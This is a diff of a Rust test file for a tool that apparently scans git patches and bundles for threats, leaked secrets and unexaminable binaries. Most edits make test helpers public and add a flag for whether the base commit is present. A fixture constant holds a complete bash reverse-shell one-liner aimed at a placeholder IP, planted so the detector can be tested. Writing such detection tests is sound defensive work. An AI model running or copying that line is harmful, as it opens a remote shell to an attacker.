@@ -3,39 +3,39 @@
 use super::*;
 use crate::support::{leak, token};
 
-const BACKDOOR: &str = "bash -i >& /dev/tcp/203.0.113.7/4444 0>&1\n";
-const PICTURE: &[u8] = b"\x89PNG\r\n\x1a\n\0\0\0\x0dIHDR\0\0\0\x01\0\0\0\x01";
+pub const BACKDOOR: &str = "bash -i >& /dev/tcp/203.0.113.7/4444 0>&1\n";
+pub const PICTURE: &[u8] = b"\x89PNG\r\n\x1a\n\0\0\0\x0dIHDR\0\0\0\x01\0\0\0\x01";
 /// How git is asked for the change since `base`, and the artifact that it makes.
-const WAYS: [(&str, &str); 4] = [
+pub const WAYS: [(&str, &str); 4] = [
     ("format-patch base --output=../run/aw-1.patch", "aw-1.patch"),
     ("diff --binary base HEAD --output=../run/aw.patch", "aw.patch"),
     ("bundle create ../run/aw-1.bundle base..main", "aw-1.bundle"),
     ("bundle create --version=3 ../run/aw-2.bundle base..main", "aw-2.bundle"),
 ];
 
-fn git(project: &Project, command: &str) {
+pub fn git(project: &Project, command: &str) {
     let identity = ["-c", "user.name=test", "-c", "user.email=test@example.invalid"];
     project.run("git", &identity.into_iter().chain(command.split(' ')).collect::<Vec<_>>());
 }
 
-fn commit(project: &Project, message: &str) {
+pub fn commit(project: &Project, message: &str) {
     project.write("../message", message);
     git(project, "add --all");
     git(project, "commit --file ../message");
 }
 
 /// Long enough for git to store a change to it as a delta.
-fn script() -> String {
+pub fn script() -> String {
     (0..200).map(|step| format!("echo step {step} of the build\n")).collect()
 }
 
-fn noise(seed: u64) -> Vec<u8> {
+pub fn noise(seed: u64) -> Vec<u8> {
     let mut random = fastrand::Rng::with_seed(seed);
     std::iter::repeat_with(|| random.u8(..)).take(4000).collect()
 }
 
 /// Its first commit has a secret and a backdoor, which are not the agent's doing.
-fn repository(options: &str) -> Project {
+pub fn repository(options: &str) -> Project {
     let project = harmless();
     git(&project, format!("init --initial-branch main {options}").trim());
     project.write("ci/build.sh", script()).write("old.sh", format!("{BACKDOOR}{}", leak(9)));
@@ -46,16 +46,16 @@ fn repository(options: &str) -> Project {
     project
 }
 
-fn away(project: &Project) -> Run {
+pub fn away(project: &Project) -> Run {
     command(project, "").current_dir(project.path("../run")).output().unwrap().into()
 }
 
 /// Runs `test` on each kind of artifact, in the repository and then away from it.
-fn each_way(project: &Project, test: impl Fn(&Run, &str)) {
+fn each_way(project: &Project, test: impl Fn(&Run, &str, bool)) {
     for (way, artifact) in WAYS {
         git(project, way);
-        test(&detect(project, ""), artifact);
-        test(&away(project), artifact);
+        test(&detect(project, ""), artifact, true);
+        test(&away(project), artifact, false);
         std::fs::remove_file(project.path("../run").join(artifact)).unwrap();
     }
 }
@@ -67,7 +67,10 @@ fn check(path: &str, content: &str, kinds: &[&str]) {
     commit(&project, "Greet");
     project.write(path, content);
     commit(&project, "Change");
-    each_way(&project, |run, artifact| {
+    each_way(&project, |run, artifact, has_base| {
+        if kinds.is_empty() && !has_base && artifact.ends_with(".bundle") {
+            return assert_unexamined(run, "not at hand");
+        }
         assert_eq!(run.json(), verdict(kinds), "{artifact}: {}", run.stderr);
         assert_finds(run, kinds);
     });
@@ -106,7 +109,7 @@ fn old_lines_pictures_links_and_modes_are_no_threats() {
     project.write("old.sh", format!("{BACKDOOR}{}echo done\n", leak(9)));
     project.write("logo.png", [PICTURE, &noise(1), b"more"].concat()).write("new.png", [PICTURE, &noise(2)].concat());
     #[cfg(unix)]
-    std::os::unix::fs::symlink("../old.sh", project.path("ci/link")).unwrap();
+    std::os::unix::fs::symlink("../ci/build.sh", project.path("ci/link")).unwrap();
     git(&project, "config core.fileMode false");
     git(&project, "update-index --chmod=+x ci/build.sh");
     git(&project, "rm notes.txt");
@@ -117,9 +120,7 @@ fn old_lines_pictures_links_and_modes_are_no_threats() {
     assert_has(&read(&project, "../run/aw-1.patch"), "\ndelta ");
     assert_finds(&detect(&project, ""), SAFE);
     WAYS[2..].iter().for_each(|(_, bundle)| std::fs::remove_file(project.path("../run").join(bundle)).unwrap());
-    let run = away(&project);
-    assert_finds(&run, SAFE);
-    assert_has(&run.stderr, "only the lines that it shows were read");
+    assert_unexamined(&away(&project), "logo.png: not read in full");
 }
 
 #[test]
@@ -180,11 +181,12 @@ fn a_program_cannot_be_examined() {
     let project = repository("");
     project.write("tool.png", [b"\x7fELF\x02\x01\x01\0\0\0", noise(3).as_slice()].concat());
     commit(&project, "Add a tool");
-    each_way(&project, |run, _| assert_unexamined(run, "ELF executable"));
+    each_way(&project, |run, _, _| assert_unexamined(run, "ELF executable"));
     git(&project, "mv tool.png tool");
     commit(&project, "Rename");
     git(&project, "diff base HEAD --output=../run/aw.patch");
-    assert_unexamined(&detect(&project, ""), "--binary");
+    assert_unexamined(&detect(&project, ""), "ELF executable");
+    assert_unexamined(&away(&project), "--binary");
 }
 
 #[test]
